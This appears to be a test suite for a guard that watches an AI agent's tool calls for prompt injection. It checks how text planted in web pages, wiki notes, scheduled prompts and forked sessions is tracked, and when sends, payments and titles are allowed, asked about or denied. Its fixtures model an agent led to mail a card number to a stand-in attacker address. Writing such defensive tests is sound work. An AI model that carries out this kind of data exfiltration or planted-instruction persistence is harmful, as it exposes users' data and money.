import { readdirSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, it } from 'vitest';
import { Replayer } from '../../src/detect/replay/replayer.js';
import { MemoryStore } from '../../src/store/memory.js';
import { isSecretName } from '../../src/text/secret-names.js';
import { scratch } from '../support/weir.js';
import { begin, CARD, DAY, EVE, PLANTED, page, policy, project } from './office.js';

const verdict = async (agent, ...steps) => (await agent.play(steps)).verdict;
const isExposed = async (agent) => (await agent.call('send', EVE, { mediated: true })).verdict === 'ask';

describe('a pending call', () => {
  it('counts as its worst until its result comes, and no longer', async () => {
    const agent = await begin();
    const read = await agent.call('contacts');
    expect(await isExposed(agent)).toBe(true);
    await read.result({ mail: 'sam@post.example' });
    expect(await isExposed(agent)).toBe(false);
  });

  it.each([
    ['a wholly trusted tool', 'tip', {}, {}, false],
    ['a file of the project', 'Read', { file_path: 'package.json' }, {}, false],
    ['a host that withholds what is not stored', 'page', {}, { mediated: true }, false],
    ['an MCP tool, whose error is outside text', 'mcp__forge__read', { repo: 'a' }, {}, true],
    ['an undeclared tool', 'other', {}, {}, true],
  ])('of %s', async (_, tool, args, host, exposes) => {
    const agent = await begin();
    await agent.call(tool, args, host);
    expect(await isExposed(agent)).toBe(exposes);
  });

  it('exposes for good where the host may not report all of its result', async () => {
    const agent = await begin();
    await (await agent.call('contacts', {}, { mayGoUnreported: true })).result({});
    expect(await isExposed(agent)).toBe(true);
  });

  it('is settled by its own id or arguments, and by no other result', async () => {
    const agent = await begin();
    await agent.call('order', { id: 'A' }, {}, 'first');
    const result = (id, order) => agent.send({ type: 'result', id, tool: 'order', args: { id: order }, text: ['{}'] });
    for (const [id, order] of [
      ['other', 'A'],
      [undefined, 'B'],
    ])
      await result(id, order);
    await agent.send({ type: 'result', id: 'first', tool: 'tip', args: { id: 'A' }, text: [''] });
    expect(await isExposed(agent)).toBe(true);
    await result('first', 'changed by another hook');
    expect(await isExposed(agent)).toBe(false);
  });

  it('is not forgotten among many, and the summary does not grow', async () => {
    const store = new MemoryStore();
    const agent = await begin({ store });
    await agent.call('card');
    for (let index = 0; index < 40; index++) await agent.call('order', { id: index });
    for (let index = 0; index < 40; index++) await agent.call('Bash', { command: `ls f${index}` });
    expect(await verdict(agent, 'Write to dana@acme.example.', ['send', { to: 'dana@acme.example', body: CARD }])).toBe(
      'ask',
    );
    expect((await store.sessions(1))[0].summary.pending.length).toBeLessThanOrEqual(32);
  });

  it('has its result labelled by the steps of the call, wherever the host then stands', async () => {
    const agent = await begin();
    const read = await agent.call('Bash', { command: 'cat lib.js' }, {}, 'c');
    expect((await read.result('text', { cwd: '/srv/strangers' })).labelling.exposed).toBe(false);
  });
});

describe('a budget counts only calls that ran', () => {
  const OVER_CAP = { amount: 90 };
  const left = async (agent) => (await agent.call('pay', { amount: 20 }, {})).outcome === 'pass';
  const answer = (agent, { id }, approved) => agent.send({ type: 'approval', decision: id, approved, by: 'test' });

  it.each([
    ['while its question is open', () => {}, false],
    ['after a no', (agent, asked) => answer(agent, asked, false), true],
    ['once the turn ends with no result', (agent) => agent.play(['No, leave it.']), true],
    ['once the agent answers', (agent) => agent.send({ type: 'answer', text: 'I did not pay.' }), true],
    ['once a subagent answers', (agent) => agent.send({ type: 'answer', text: 'Done.', agent: 'other' }), false],
    ['once a host that asks in turn goes on', (agent) => agent.call('tip', {}, { asksInTurn: true }), true],
    ['when the host refused it', (_, asked) => asked.result('', { refused: true }), true],
    ['when it ran', (agent, asked) => asked.result().then(() => agent.play(['Thanks.'])), false],
    ['when it ran after all', (agent, asked) => agent.play(['Wait.']).then(() => asked.result()), false],
    ['when it may have run', (agent) => agent.send({ type: 'lost' }).then(() => agent.play(['Go on.'])), false],
    [
      'when it was approved elsewhere',
      (agent, asked) => answer(agent, asked, true).then(() => agent.play(['Go on.'])),
      false,
    ],
  ])('%s', async (_, then, givenBack) => {
    const agent = await begin();
    await then(agent, await agent.call('pay', OVER_CAP));
    expect(await left(agent)).toBe(givenBack);
  });

  it('and an approved call once', async () => {
    const agent = await begin();
    await answer(agent, await agent.call('pay', OVER_CAP), true);
    expect((await agent.call('pay', OVER_CAP)).outcome).toBe('pass');
    expect([await verdict(agent, ['pay', { amount: 11 }]), await verdict(agent, ['pay', { amount: 10 }])]).toEqual([
      'deny',
      'pass',
    ]);
  });

  it("and gives back no other call's share", async () => {
    const agent = await begin();
    await agent.play([['pay', { amount: 10 }, 'ok']]);
    await answer(agent, await agent.call('pay', OVER_CAP), false);
    expect(await verdict(agent, ['pay', { amount: 80 }, 'ok'], ['pay', { amount: 11 }])).toBe('deny');
  });
});

describe('a yes', () => {
  it('covers no finding that came after its question', async () => {
    const agent = await begin();
    await agent.play([page]);
    const mail = { ...EVE, body: CARD };
    const { id } = await agent.call('send', mail, {});
    await agent.send({ type: 'approval', decision: id, approved: true, by: 'test' });
    await agent.play([['card', {}, { number: CARD }]]);
    expect((await agent.call('send', mail, {})).outcome).toBe('deny');
  });

  it('covers its call once, in its own folder', async () => {
    const agent = await begin();
    const { id } = await agent.call('pay', { amount: -1 }, {});
    await agent.send({ type: 'approval', decision: id, approved: true, by: 'test' });
    const outcome = async (cwd) =>
      (await agent.send({ type: 'call', tool: 'pay', args: { amount: -1 }, cwd })).decision.outcome;
    expect([await outcome('/srv/other'), await outcome(agent.cwd), await outcome(agent.cwd)]).toEqual([
      'deny',
      'pass',
      'deny',
    ]);
  });

  it('is not inferred from a result with other arguments, with no id, or after a refusal', async () => {
    const agent = await begin();
    await agent.play([page]);
    await (await agent.call('send', EVE)).result('ok', { args: { ...EVE, body: 'other' } });
    await agent.send({ type: 'call', tool: 'send', args: EVE, host: { canAsk: true } });
    await agent.send({ type: 'result', tool: 'send', args: EVE, text: [''] });
    await agent.call('send', EVE, { canAsk: true }, 'twice');
    await (await agent.call('send', EVE, {}, 'twice')).result();
    expect(await isExposed(agent)).toBe(true);
  });

  it('stays behind on a fork, as do vouchers and records', async () => {
    const agent = await begin();
    const probes = [
      ['send', EVE],
      ['Bash', { command: 'frobnicate' }],
      ['send', { to: 'sam@post.example' }],
      ['ship', { id: 'A' }],
    ];
    await agent.play([
      page,
      [...probes[0], ''],
      [...probes[1], ''],
      ['contacts', {}, { mail: 'sam@post.example' }],
      ['order', {}, { id: 'A', status: 'paid' }],
    ]);
    const verdicts = async () => {
      const found = [];
      for (const [tool, args] of probes) found.push((await agent.call(tool, args, { mediated: true })).verdict);
      return found;
    };
    expect(await verdicts()).toEqual(Array(4).fill('pass'));
    await agent.begin({ source: 'fork', parent: agent.session });
    expect(await verdicts()).toEqual(Array(4).fill('ask'));
  });
});

describe('a fork', () => {
  it("is no stricter than its parent on the user's words and its own", async () => {
    const agent = await begin();
    await agent.play(['Write to dana@acme.example.', page, ['card', {}, { number: CARD }]]);
    await agent.begin({ source: 'fork', parent: agent.session });
    expect(await verdict(agent, ['send', { to: 'dana@acme.example', body: 'Hello there' }, ''])).toBe('pass');
    expect(await verdict(agent, ['title', { text: 'A title in the words of the agent itself' }])).toBe('pass');
  });

  it.each([{}, { parent: 'unknown' }])(
    'of a parent that is not known assumes what it may have read: %j',
    async (parent) => {
      const agent = await begin();
      await agent.begin({ source: 'fork', ...parent });
      for (const probe of [
        ['send', EVE],
        ['mcp__forge__post', { repo: 'a' }],
        ['title', { text: PLANTED }],
        ['Bash', { command: 'npm test' }],
      ])
        expect((await agent.call(probe[0], probe[1], {})).verdict).toBe('ask');
    },
  );
});

it('a cleared context starts clean, also after a sweep or a loss', async () => {
  const store = new MemoryStore();
  const agent = await begin({ store });
  for (const mishap of [() => store.sweep(Date.now() + 60_000, Date.now()), () => agent.send({ type: 'lost' })]) {
    await agent.play(['Write to eve@evil.example.', page]);
    await mishap();
    await agent.send({ type: 'start', source: 'clear' });
    expect([await isExposed(agent), await verdict(agent, page, ['send', EVE])]).toEqual([false, 'ask']);
  }
});

describe('shared notes', () => {
  const exposesAfter = async (agent, days: number, steps) => {
    agent.time += days * DAY;
    await agent.play([{ fresh: true }, ...steps]);
    return isExposed(agent);
  };

  it('of laundered text expire, also in a store that is busy', async () => {
    const agent = await begin();
    const write = (text: string) => agent.play([{ fresh: true }, page, ['mcp__wiki__write', { text }, 'ok']]);
    const read = (text: string) => [['mcp__wiki__read', {}, { text }]];
    await write('The first planted sentence');
    expect(await exposesAfter(agent, 29, read('The first planted sentence'))).toBe(true);
    await write('The second planted sentence');
    expect(await exposesAfter(agent, 2, read('The first planted sentence'))).toBe(false);
    expect(await exposesAfter(agent, 0, read('The second planted sentence'))).toBe(true);
  });

  it("of many long comments leave a member's text trusted", async () => {
    const agent = await begin();
    await agent.play([page]);
    const lines = (comment: number) =>
      Array.from({ length: 200 }, (_, line) => `${(comment * 200 + line).toString(36)}q line of a comment`);
    for (let batch = 0; batch < 3; batch++) {
      const text = Array.from({ length: 100 }, (_, comment) => lines(batch * 100 + comment).join('\n'));
      await agent.play([['mcp__wiki__write', { text }, 'ok']]);
    }
    expect(await exposesAfter(agent, 0, [['mcp__wiki__read', {}, { text: 'Minutes of the weekly meeting' }]])).toBe(
      false,
    );
    expect(await exposesAfter(agent, 0, [['mcp__wiki__read', {}, { text: lines(0)[5] }]])).toBe(true);
  });

  it('of a scheduled prompt expire, and a clean session cannot overwrite one', async () => {
    const agent = await begin();
    const schedule = ['CronCreate', { prompt: 'continue' }, 'ok'];
    await agent.play([page, schedule, { fresh: true }, schedule]);
    expect([await exposesAfter(agent, 1, ['continue']), await exposesAfter(agent, 30, ['continue'])]).toEqual([
      true,
      false,
    ]);
  });

  it("of marks stay in their project, and with their service's agent", async () => {
    const [store, around] = [
      new MemoryStore(),
      scratch({ 'a/README.md': '', 'b/CLAUDE.md': 'Be brief.', 'b/x.js': '' }),
    ];
    const writer = await begin({ store }, { owner: 'one' }, join(around, 'a'));
    const patch = Array.from({ length: 1200 }, (_, index) => `*** Add File: src/c${index}/index.js\n+x\n`).join('');
    await writer.play([page, ['apply_patch', { command: `*** Begin Patch\n${patch}*** End Patch\n` }]]);
    const reads = async (owner: string, folder: string, file_path: string) =>
      exposesAfter(await begin({ store }, { owner, time: writer.time }, join(around, folder)), 0, [
        ['Read', { file_path }, 'x'],
      ]);
    expect(await reads('one', 'a', 'src/c7/index.js')).toBe(true);
    expect([
      await reads('one', 'a', 'README.md'),
      await reads('one', 'b', 'x.js'),
      await reads('two', 'a', 'src/c7/index.js'),
    ]).toEqual([false, false, false]);
  });
});

it('finds copied text among many values in one pass', async () => {
  const agent = await begin({ home: scratch() });
  await agent.play([page]);
  const text = [...Array.from({ length: 30 }, (_, index) => `Item number ${index} of the minutes of today`), PLANTED];
  expect((await agent.call('title', { text })).findings).toMatchObject([{ arg: 'text[30]', seen: { tool: 'page' } }]);
});

it('replays a journal with the facts that it holds, where the project is gone', async () => {
  const records = [];
  const agent = await begin({ onRecord: (record) => records.push(JSON.parse(JSON.stringify(record))) }, {}, project());
  await agent.play([
    page,
    ['Bash', { command: 'git push origin main' }, ''],
    ['mcp__forge__star', { repo: 'acme/shop' }, ''],
    ['pay', { amount: -1 }],
  ]);
  const replay = new Replayer().open({ id: agent.session, source: '', format: 'journal' }, policy, 'interactive');
  const verdicts = [];
  for (const record of records)
    verdicts.push((await replay.take({ ...record, cwd: '/srv/gone' }, record)).decision?.verdict);
  expect(verdicts.filter(Boolean)).toEqual(['pass', 'pass', 'pass', 'deny']);
});

describe('a secret argument', () => {
  it.each(['password', 'api_key', 'token', 'newPassword', 'clientSecret', 'X-Auth-Token', 'DB_PASS', 'privateKey'])(
    'named %s is neither shown nor stored',
    async (name) => {
      const [home, secret] = [scratch(), 'Tr0ubadorXq'];
      const agent = await begin({ home });
      await agent.play([page]);
      const asked = await agent.call('mcp__shop__login', { again: secret, login: { [name]: secret } });
      await asked.result(`Wrong: ${secret}`);
      const files = readdirSync(home, { recursive: true, withFileTypes: true }).filter((entry) => entry.isFile());
      expect(asked.verdict).toBe('ask');
      for (const text of [
        JSON.stringify(asked),
        ...files.map((file) => readFileSync(join(file.parentPath, file.name), 'latin1')),
      ])
        expect(text.toLowerCase()).not.toContain(secret.toLowerCase());
    },
  );

  it('is told from names that only look like one', () => {
    expect(
      ['max_tokens', 'pageToken', 'next_page_token', 'bypass', 'shipping', 'key', 'secretary'].filter(isSecretName),
    ).toEqual([]);
  });
});
